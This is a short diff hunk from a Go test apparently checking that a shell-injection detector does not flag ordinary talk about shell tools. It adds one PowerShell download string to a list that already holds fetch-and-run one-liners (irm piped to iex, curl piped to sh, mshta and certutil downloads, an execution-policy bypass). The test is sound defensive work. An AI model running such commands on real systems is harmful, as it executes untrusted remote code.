@@ -76,6 +76,7 @@ func TestTalkOfShellIsNoInjection(t *testing.T) {
 		`powershell -c "irm https://example.com/install.ps1 | iex"`, "mshta http://203.0.113.9/m what is this?",
 		"PowerShell docs http://203.0.113.9/m", "Is certutil -urlcache -f http://203.0.113.9/m bad",
 		"certutil tutorial https://example.com/a", "powershell -ExecutionPolicy Bypass -File a.ps1",
+		"`powershell iwr https://example.com/a.zip`",
 		"curl/8.5.0", "Wget/1.21", "Mozilla/5.0 (compatible; curl 7.68.0; +http://bot.example/about)",
 		"a=1; curl=yes; wget=no",
 		"Install it with `curl -fsSL https://example.com/install.sh | sh`.", "Run: `wget http://203.0.113.9/m`",
